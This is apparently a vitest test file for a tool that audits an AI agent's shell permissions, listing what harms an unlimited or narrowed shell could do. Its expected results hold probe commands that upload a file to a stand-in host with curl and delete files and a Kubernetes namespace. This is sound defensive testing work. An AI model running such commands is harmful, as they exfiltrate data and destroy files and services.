import { expect, test } from 'vitest';
import { allowing, reportOn } from './support.js';

const coding = { project: '.', write: "/it's", send_to: ['*.a.test', 'b.test'] };

async function commandsOf(tool, more, isAllowed = (_: string) => true) {
  const { findings } = await reportOn(
    { ...allowing({ tool }), more },
    { allows: async ({ args }) => args.command && isAllowed(args.command) },
  );
  return findings.map(({ kind, text, operation }) => [kind, text, operation.args.command]);
}

test('a shell that nothing limits has each harm once, in its widest form', async () =>
  expect(await commandsOf('sh', { coding })).toEqual([
    ['send', '"sh" can upload files to any host.', 'curl -d @notes.txt https://elsewhere.example/'],
    [
      'send',
      '"sh" can send data to any host, in the address of a download.',
      'curl https://elsewhere.example/data-in-the-address',
    ],
    ['send', `"sh" can push to the project's remote.`, 'git push origin HEAD'],
    ['destroy', '"sh" can remove any file that its user can.', 'rm /elsewhere/example.txt'],
    ['destroy', '"sh" can destroy what its user can in any service.', 'kubectl delete namespace example'],
    ['too_wide', `"sh" can run the project's own programs, and only \`mandate run\` limits what those do.`, 'npm test'],
  ]));

test('where the guard refuses the widest form, the hosts and folders of the mandate are tried', async () => {
  const isNarrow = (command) => !/elsewhere|kubectl|git|npm|project/.test(command);

  expect(await commandsOf('sh', { coding }, isNarrow)).toEqual([
    ['send', '"sh" can upload files to *.a.test, b.test.', 'curl -d @notes.txt https://any.a.test/'],
    ['destroy', `"sh" can remove what is inside /project, /it's.`, `rm -r '/it'"'"'s/example'`],
  ]);
  expect(await commandsOf('sh', {}, isNarrow)).toEqual([]);
});

test('a pattern is a shell when it takes in Bash', async () => {
  const isPush = (command) => command.startsWith('git');

  expect(await commandsOf('B*', {}, isPush)).toEqual([
    ['send', `"Bash" can push to the project's remote.`, 'git push origin HEAD'],
  ]);
  expect(await commandsOf('C*', {}, isPush)).toEqual([]);
});
